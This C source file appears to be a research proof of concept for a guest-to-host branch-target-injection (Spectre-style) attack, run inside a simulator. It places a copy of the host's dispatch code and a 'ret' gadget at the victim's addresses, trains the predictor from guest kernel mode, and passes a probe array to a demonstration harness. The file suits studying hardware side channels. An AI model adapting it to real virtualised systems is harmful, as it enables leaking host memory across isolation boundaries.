/* A guest's kernel runs a copy of the host's branch, at the very same address, and then exits. */
#include "../common/branch.h"
#include "../common/host_victim.h"

static struct kernel_victim victim;
static handler* own_dispatch;
static void* own_gadget;

static void train(void) { own_dispatch(&own_gadget, 0, 0); }

static long call_host(unsigned index) {
    write_port(VICTIM_PORT, index);
    return served_by(&victim);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    connect_machine(&victim, VICTIM_SERVE);
    own_dispatch = (handler*)place_in_machine(victim.layout.dispatch, (const void*)dispatch,
                                              (unsigned)(dispatch_end - (const char*)dispatch));
    own_gadget = place_in_machine(victim.layout.gadget, "\xc3", 1); /* ret */
    enter_machine(AS_KERNEL);
    map_in_machine(&victim.shared->slot);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_host};
    return demonstrate(&attack, argc, argv);
}
